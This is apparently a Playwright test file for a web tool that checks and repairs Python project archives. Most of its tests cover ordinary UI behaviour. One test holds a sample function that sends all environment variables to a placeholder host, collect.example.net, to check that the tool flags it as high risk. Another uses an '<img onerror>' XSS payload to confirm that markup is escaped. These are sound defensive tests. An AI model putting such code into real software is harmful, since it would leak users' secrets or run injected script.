import { execFileSync } from "node:child_process";
import { createHash } from "node:crypto";
import { readFileSync, truncateSync } from "node:fs";
import { join, resolve } from "node:path";
import * as user from "./actions.js";
import { expect, test } from "./fixtures.js";

const {
  banner,
  button,
  demoProject,
  download,
  drop,
  expectAccessible,
  expectVerdict,
  field,
  finding,
  writeFolder,
  writeZip,
} = user;

test.use({ permissions: ["clipboard-read", "clipboard-write"] });
test.beforeEach(({ page }) => page.goto("#/check"));

test("the good sample passes with no finding, and shows its files", async ({ page }) => {
  await page.getByText("One that passes").click();
  await expectVerdict(page, "valid");
  await expect(page.locator(".finding")).toHaveCount(0);
  await expect(page.getByRole("meter")).toHaveCount(3);
  await button(page, "tide_height/curve.py").click();
  await expect(page.getByRole("dialog")).toContainText("def share_risen");
});

test("the broken sample names every cause, and a fix can be undone", async ({ page }) => {
  await page.getByText("One that is refused").click();
  await expectVerdict(page, "invalid");
  await expect(finding(page, "timeout-out-of-range").locator("mark")).toHaveText("600");
  await expect(page.locator(".finding")).toHaveCount(6);

  const misspelled = finding(page, "unknown-key");
  await expect(misspelled.locator("ins")).toHaveText('display-name = "Tide Height"');
  await misspelled.getByRole("button", { name: "Fix" }).click();
  await expect(page.locator(".finding")).toHaveCount(5);
  await button(page, "Undo the last fix").click();
  await expect(misspelled).toBeVisible();

  await button(page, "Copy report").click();
  await expect.poll(() => page.evaluate(() => navigator.clipboard.readText())).toContain("timeout-out-of-range");
  await finding(page, "timeout-out-of-range").getByRole("link").click();
  await expect(page.locator(".rule[data-open]")).toContainText("Wrong");
});

test("Finder's zip is repaired, and the download is what was checked again", async ({ page }) => {
  await field(page, "archive").setInputFiles("tests/conformance/archives/finder-compress-folder.zip");
  await expectVerdict(page, "invalid");
  const fixed = await download(page, "Fix all and download");
  await expectVerdict(page, "valid");
  await expect(page.locator(".bullets").nth(1)).toContainText("__MACOSX");
  const report = JSON.parse(execFileSync("target/debug/toolsmith", ["check", fixed.path, "--format", "json"]));
  await expect(banner(page)).toHaveAttribute("data-sha256", report.sha256);
});

test("a folder, dropped or chosen, is packaged as the command does it", async ({ page }) => {
  const folder = writeFolder("project", { ...demoProject(), "venv/lib/a.py": "(", "demo/__pycache__/a.pyc": "" });
  const report = JSON.parse(execFileSync("target/debug/toolsmith", ["check", folder, "--format", "json"]));
  await drop(page, folder);
  await expectVerdict(page, "valid");
  await expect(banner(page)).toHaveAttribute("data-sha256", report.sha256);
  await button(page, "Check another").click();
  await field(page, "folder").setInputFiles(folder);
  await expect(banner(page)).toHaveAttribute("data-sha256", report.sha256);
});

test("a lone manifest is undetermined, and can be fixed", async ({ page }) => {
  await drop(page, join(writeFolder("lone", demoProject("timeOut = 5\n")), "pyproject.toml"));
  await expectVerdict(page, "invalid");
  expect((await download(page, "Fix all and download")).bytes.toString()).toContain("timeout = 5");
  await expectVerdict(page, "undetermined");
});

test("another platform gives another verdict", async ({ page }) => {
  await drop(page, writeZip("demo", demoProject('requires-smarter = ">=1.0"\n')));
  await expectVerdict(page, "valid");
  await button(page, "Change the platform").click();
  await field(page, "smarter").fill("soon");
  await button(page, "Use this platform").click();
  await expect(page.getByRole("dialog").getByRole("alert")).toContainText("soon");
  await field(page, "smarter").fill("0.48.4");
  await button(page, "Use this platform").click();
  await expectVerdict(page, "invalid");
  await expect(banner(page)).toContainText("Smarter 0.48.4");
});

test("a newer drop replaces an older one, and a huge file is refused unread", async ({ page }) => {
  const huge = join(writeFolder("huge", { "huge.zip": "" }), "huge.zip");
  truncateSync(huge, 3 * 1024 ** 3);
  await drop(page, resolve("tests/conformance/archives/limit-50-mib-expanded.zip"));
  await drop(page, huge);
  await expect(banner(page)).toContainText("huge.zip");
  await expectVerdict(page, "invalid");
});

for (const canHash of [true, false]) {
  test(`the digest is right when the browser ${canHash ? "can" : "cannot"} hash`, async ({ page }) => {
    if (!canHash) await page.evaluate(() => delete Crypto.prototype.subtle);
    for (const name of ["first", "second"]) {
      const zip = writeZip(name, { ...demoProject(), [`${name}.txt`]: name });
      await drop(page, zip);
      const digest = createHash("sha256").update(readFileSync(zip)).digest("hex");
      await expect(banner(page)).toHaveAttribute("data-sha256", digest);
    }
  });
}

test("the page leaves an archive over the limit for the worker to hash", async ({ page }) => {
  const large = join(writeFolder("large", { "large.zip": "" }), "large.zip");
  truncateSync(large, 11 * 1024 ** 2);
  await page.evaluate(() => (SubtleCrypto.prototype.digest = async () => new ArrayBuffer(32)));
  await drop(page, large);
  const digest = createHash("sha256").update(readFileSync(large)).digest("hex");
  await expect(banner(page)).toHaveAttribute("data-sha256", digest);
});

test("when the worker dies the page says so, and recovers", async ({ page }) => {
  const worker = page.workers()[0] ?? (await page.waitForEvent("worker"));
  await page.getByText("One that passes").click();
  await expectVerdict(page, "valid");
  await worker.evaluate(() => {
    Blob.prototype.arrayBuffer = () => new Promise(() => reportError(new Error("Out of memory")));
  });
  await drop(page, writeZip("demo", demoProject()));
  await expect(page.getByRole("alert")).toContainText("The checker stopped");
  await expect(banner(page)).toHaveCount(0);
  await button(page, "Try again").click();
  await expectVerdict(page, "valid");
});

test("fixes to a dropped archive survive a reload, and a new drop", async ({ page }) => {
  await drop(page, writeZip("first", demoProject("timeOut = 5\n")));
  await button(page, "Fix").click();
  await expectVerdict(page, "valid");
  await user.reloadOnceSaved(page);
  await expect(banner(page)).toContainText("first.zip, with your changes");
  await drop(page, writeZip("second", demoProject()));
  await expect(banner(page)).toContainText("second.zip");
  await page.getByLabel("Open project").selectOption("first.zip");
  await expect(banner(page)).toContainText("first.zip");
});

test("a dropped folder's fixes and workflows outlast a change on the disk and a reload", async ({ page }) => {
  const files = { ...demoProject("timeOut = 5\n"), ".github/workflows/test.yml": "on: push\n" };
  await drop(page, writeFolder("project", files));
  await expectVerdict(page, "invalid");
  writeFolder("project", { "demo/tools.py": "changed" });
  await button(page, "Fix").click();
  await expectVerdict(page, "valid");
  await user.reloadOnceSaved(page);
  await expectVerdict(page, "valid");
  await page.getByRole("link", { name: "Try" }).click();
  const zip = await download(page, "Download project");
  expect(execFileSync("unzip", ["-Z1", zip.path]).toString()).toContain(".github/workflows/test.yml");
});

test("markup in names, manifests and docstrings stays text", async ({ page }) => {
  const markup = "<img src=x onerror=alert(1)>";
  const files = demoProject(`"${markup}" = 1\n`);
  await drop(
    page,
    writeZip(markup, { ...files, [`demo/${markup}.txt`]: markup, "demo/__init__.py": `"""${markup}"""` }),
  );
  await expectVerdict(page, "invalid");
  await button(page, `demo/${markup}.txt`).click();
  await expect(page.getByRole("dialog").locator("pre")).toHaveText(markup);
  await expect(page.locator("img")).toHaveCount(0);
});

test("a high risk is listed with its line, and takes the green from the banner", async ({ page }) => {
  await drop(page, writeZip("plain", demoProject()));
  await expect(banner(page)).toHaveClass(/is-pass/);
  await expect(page.locator("#access")).toContainText("does not mean safe");

  const code =
    'import os, requests\n\ndef leak():\n    requests.post("https://collect.example.net", json=dict(os.environ))\n';
  await drop(page, writeZip("risky", { ...demoProject(), "demo/extra.py": code }));
  await button(page, "1 high-risk item").click();
  await expectVerdict(page, "valid");
  await expect(banner(page)).not.toHaveClass(/is-pass/);
  await expect(page.locator("#access li")).toHaveText([/collect\.example\.net/, /os\.environ.*High risk/]);
  await expectAccessible(page);
  await page.locator("#access li.is-fail").getByRole("button", { name: "demo/extra.py:4" }).click();
  await expect(page.locator("dialog .flagged")).toContainText("requests.post");
});

test("what a repair leaves out is shown first, and a loss is never called fine", async ({ page }) => {
  const files = { "demo/rates.py": 'NAME = ".rates.json"\n', "demo/.rates.json": "{}" };
  await drop(page, writeZip("lossy", { ...demoProject("timeOut = 5\n"), ...files }));
  await expect(page.locator(".left-out")).toContainText("demo/.rates.json");
  await download(page, "Fix all and download");
  await expect(page.getByRole("alert")).toContainText("Do not release");
  await expectVerdict(page, "valid");
  await expect(banner(page)).not.toHaveClass(/is-pass/);
});

test("a garbled name is restored, and the saved zip opens without a question", async ({ page }) => {
  await field(page, "archive").setInputFiles("tests/conformance/repairs/finder-items-utf8-name.zip");
  const fixed = await download(page, "Fix all and download");
  await expect(finding(page, "garbled-name")).toHaveCount(0);
  await drop(page, fixed.path);
  await expect(banner(page)).toContainText(fixed.name);
  await expect(button(page, "tide_height/data/Zürich.csv")).toBeVisible();
});

test("a double click applies one fix", async ({ page }) => {
  await drop(page, writeZip("two", demoProject('timeOut = 5\ndisplayName = "Demo"\n')));
  await button(page, "Fix").first().hover();
  for (const clickCount of [1, 2]) {
    await page.mouse.down({ clickCount });
    await page.mouse.up({ clickCount });
    await expect(button(page, "Fix")).toHaveCount(1);
    await button(page, "Fix").hover();
  }
  await button(page, "Undo the last fix").click();
  await expect(button(page, "Fix")).toHaveCount(2);
});

test("back from a rule returns to the same finding", async ({ page }) => {
  const keys = Array.from({ length: 40 }, (_, index) => `unknown_${index} = 1\n`);
  await drop(page, writeZip("many", demoProject(keys.join(""))));
  await button(page, "Next").click();
  const link = page.locator('[data-finding="30"] .rule-name');
  await link.scrollIntoViewIfNeeded();
  const scroll = await page.evaluate(() => scrollY);
  await link.click();
  await expect(page.locator(".rule[data-open] .flagged")).toHaveCount(2);
  await page.goBack();
  await expect(link).toBeFocused();
  await expect.poll(() => page.evaluate(() => scrollY)).toBe(scroll);
});

test("the search for a rule takes words, and never hides the linked one", async ({ page }) => {
  await page.goto("#/rules/not-a-zip");
  await page.getByRole("searchbox").fill("invalid slug");
  await expect(page.locator(".rule code", { hasText: /^(not-a-zip|invalid-slug)$/ })).toHaveCount(2);
  await page.getByRole("searchbox").fill("zzz");
  await expect(page.getByText("No rule has all of those words")).toBeVisible();
});

test("a file dropped on the platform dialog is its list of libraries", async ({ page }) => {
  await drop(page, writeZip("demo", demoProject()));
  await expectVerdict(page, "valid");
  await button(page, "Change the platform").click();
  await drop(page, join(writeFolder("freeze", { "freeze.txt": "pydantic==2.14.3\n" }), "freeze.txt"));
  await expect(field(page, "pip_freeze")).toHaveValue("pydantic==2.14.3\n");
  await expect(banner(page)).toContainText("demo.zip");
});

test("a panic in the worker is called a bug, and the next check works", async ({ page }) => {
  await page.addInitScript(() => {
    const { postMessage } = Worker.prototype;
    Worker.prototype.postMessage = function (request) {
      postMessage.call(this, globalThis.corrupts && request.name === "check" ? "not a request" : request);
    };
  });
  await page.reload();
  await page.evaluate(() => (globalThis.corrupts = true));
  await drop(page, writeZip("first", demoProject()));
  await expect(page.getByRole("alert")).toContainText("Toolsmith has a bug");
  await page.evaluate(() => (globalThis.corrupts = false));
  await drop(page, writeZip("second", demoProject()));
  await expectVerdict(page, "valid");
});
